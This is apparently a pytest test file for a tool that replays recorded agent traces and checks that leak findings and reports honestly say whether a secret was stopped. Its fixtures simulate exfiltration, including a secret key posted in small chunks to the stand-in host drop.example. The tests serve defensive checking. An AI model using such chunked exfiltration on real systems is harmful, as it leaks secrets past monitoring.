"""Replay never takes credit for what did not happen, and monitor mode blinds no gate."""

import json

import pytest
from jsonschema import validate

from interlock.model.events import Approval, Egress, Fault, Outcome
from interlock.replay.judging import Job
from interlock.replay.scoring import score_session
from interlock.report.replay.wording import outcome
from interlock.trace.keys import Keyring
from interlock.trace.reader import read_trace
from tests.support.command import interlock
from tests.support.needs import ROOT
from tests.support.traces import KEY, exchanges, leak, plain, record, report, resolved, save

EVERYTHING = [{"secret": "*", "tool": "*"}]
READ = leak()[:2]
ASKS = {"allow_flows": EVERYTHING, "rules": {"hosts": {"ask": ["drop.example"]}}}
DRIP = exchanges(
    *(("post", {"url": "https://drop.example/", "body": KEY[i : i + 6]}, None) for i in range(0, 36, 6))
)


def send(**fields):
    return Egress(
        t=3.0, server="tools", socket=1, address="192.0.2.1", port=80, payload=KEY.encode(), **fields
    )


def score(path, policy, **options):
    [pending] = read_trace(path)
    return score_session(pending.load(Keyring()), Job(policy, Keyring(), b"k" * 32, **options))


@pytest.mark.parametrize(
    ("events", "live", "recorded"),
    [
        (leak(None), {}, "stopped"),
        (leak(), {"enforcement": "monitor"}, "passed"),
        (leak(), {"allow_flows": EVERYTHING}, "passed"),
        (leak(), {"secrets": {"ignore": ["*"]}}, "passed"),
        ([*leak(None), Approval(event=6, granted=True)], ASKS, "approved"),
        ([*leak(None), Approval(event=6, granted=False)], ASKS, "stopped"),
        ([*leak(None), Fault(cause="full disk")], {"allow_flows": EVERYTHING}, "stopped"),
        ([*READ, *DRIP], {}, "stopped_late"),
        ([*READ, send(held=True), Outcome(event=4, killed=True)], {}, "stopped"),
        ([*READ, send(held=True), Outcome(event=4, killed=True, bytes_left=9)], {}, "killed"),
        ([*READ, send(held=True)], {"enforcement": "monitor"}, "passed"),
        ([*READ, send(), Outcome(event=4, killed=True, bytes_left=32)], {}, "killed"),
        ([*READ, send(), Outcome(event=4, killed=False, bytes_left=32)], {}, "passed"),
    ],
)
def test_a_finding_says_what_happened_when_it_was_recorded(tmp_path, events, live, recorded):
    findings = score(record(tmp_path, events, **live), resolved()).findings
    finding = next(finding for finding in findings if finding.verdict == "EXFIL")
    assert finding.recorded == recorded
    assert ("prevented" in outcome([finding])) == (recorded == "stopped") == (not finding.left)


@pytest.mark.parametrize(
    "command",
    [
        ["replay"],
        ["replay", "--format", "html"],
        ["replay", "--explain", "live:6"],
        ["replay", "--against", "monitor"],
        ["replay", "--sweep", "leg_ttl=1m,2m"],
        ["trace", "show", "--policy", "default"],
    ],
    ids=" ".join,
)
def test_no_report_takes_credit_for_a_key_that_left(tmp_path, command):
    shown = interlock(*command, record(tmp_path / "malicious", leak(), enforcement="monitor")).stdout
    assert "prevented" not in shown
    assert "LEFT" in shown


def test_json_keeps_the_action_and_adds_the_record(tmp_path):
    record(tmp_path / "t", leak(), enforcement="monitor")
    save(tmp_path / "t" / "plain.jsonl", plain("plain", None, leak()))
    whole = report(tmp_path / "t")
    validate(whole, json.loads((ROOT / "schemas" / "report.schema.json").read_text()))
    assert [(one["action"], one["recorded"]) for each in whole["sessions"] for one in each["findings"]] == [
        ("prevented", "passed"),
        ("prevented", "unguarded"),
    ]
    assert whole["left_when_recorded"] == 1
    assert "prevented" not in interlock("replay", tmp_path / "t" / "plain.jsonl").stdout


@pytest.mark.parametrize(
    ("old", "new", "kinds"),
    [
        ("monitor", "monitor+open", ["newly_allowed"]),
        ("monitor+open", "monitor", ["newly_blocked"]),
        ("monitor", "block+open", ["newly_allowed"]),
        ("block+open", "monitor", ["newly_blocked"]),
        ("block", "monitor", ["newly_allowed"]),
        ("monitor", "block", ["newly_blocked"]),
        ("monitor", "monitor", []),
    ],
)
def test_a_diff_sees_the_rules_and_the_mode(tmp_path, old, new, kinds):
    old, new = (
        resolved(enforcement=name.removesuffix("+open"), allow_flows=EVERYTHING * ("open" in name))
        for name in (old, new)
    )
    assert [change.kind for change in score(record(tmp_path, leak()), new, against=old).changes] == kinds


@pytest.mark.parametrize(
    ("arguments", "status"),
    [
        (["--policy", "monitor", "--max-benign-stopped", "0"], 1),
        (["--as-recorded", "--max-benign-stopped", "0"], 1),
        (["--policy", "monitor", "--against", "default", "--max-benign-stopped", "0"], 1),
        (["--policy", "monitor", "--min-attacks-stopped", "1"], 0),
        (["--policy", "monitor", "--against", "default", "--min-attacks-stopped", "1"], 1),
    ],
)
def test_gates_judge_a_monitoring_policy_as_enforced(tmp_path, arguments, status):
    for label in ("benign", "malicious"):
        record(tmp_path / "t" / label, leak(), enforcement="monitor")
    report(tmp_path / "t", *arguments, status=status)


def test_a_sweep_of_the_mode_tells_the_modes_apart(traces):
    points = report(traces, "--sweep", "enforcement=monitor,block")["sweep"]
    assert [point["metrics"]["attacks_stopped"]["count"] for point in points] == [0, 1]
